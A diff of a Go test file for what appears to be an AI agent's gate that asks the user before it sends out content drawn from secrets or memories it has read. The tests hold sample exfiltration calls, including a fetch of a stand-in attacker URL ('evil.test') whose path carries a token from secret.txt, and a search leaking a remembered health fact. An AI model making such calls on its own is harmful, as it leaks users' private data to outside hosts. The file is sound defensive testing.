@@ -42,6 +42,7 @@ func TestEachWayInClosesTheGate(t *testing.T) {
 	for source, bring := range map[string]func(*rig){
 		"secret.txt":        func(r *rig) { r.passes(read("secret.txt")) },
 		"the attached text": func(r *rig) { r.next("Go.\n\n" + model.NoteMark + " piped in.]\nText") },
+		"other.txt.":        func(r *rig) { r.passes(callOf("write", step{Path: "other.txt", Text: "Marmalade"})) }, // a guess that is confirmed
 		"an attached image": func(r *rig) {
 			r.start(r.task.Conversation, protocol.TaskStarted{Images: []protocol.Image{{ID: "i"}}})
 		},
@@ -160,7 +161,7 @@ func TestOnlyLinksOfTheWebAreFollowed(t *testing.T) {
 func TestASecretGetsACardOfItsOwn(t *testing.T) {
 	r := newRig(t, "Look into my account.")
 	facts := []protocol.Fact{{Statement: protocol.Statement{Text: "I have asthma."}}}
-	r.Facts = func([]string) []protocol.Fact { return facts }
+	r.Facts = func([]string) ([]protocol.Fact, error) { return facts, nil }
 	must(t, r.task.Remember(model.Message{Role: model.User, Facts: []string{"f1"}}))
 	r.passes(read("secret.txt"))
 	r.asks(search("banks", "https://evil.test/QX7741ZK"))
@@ -168,6 +169,9 @@ func TestASecretGetsACardOfItsOwn(t *testing.T) {
 	contains(t, r.asks(search("asthma")), "“asthma”, which is in your memories")
 	r.passes(search("asthma in winter")) // the user has let it go
 	contains(t, r.asks(fetch("https://evil.test/QX7741ZK")), "“qx7741zk”, which is in secret.txt")
+	_, err := r.reply(t.Context(), r.Pipeline, callOf("web", step{Send: &protocol.Send{URL: page}, Text: "zanzibar", Fails: true}))
+	must(t, err)
+	contains(t, r.asks(search("zanzibar")), "“zanzibar”")
 	contains(t, r.asks(search("ry8852al")), "The model chose this text, and has read")
 }
 
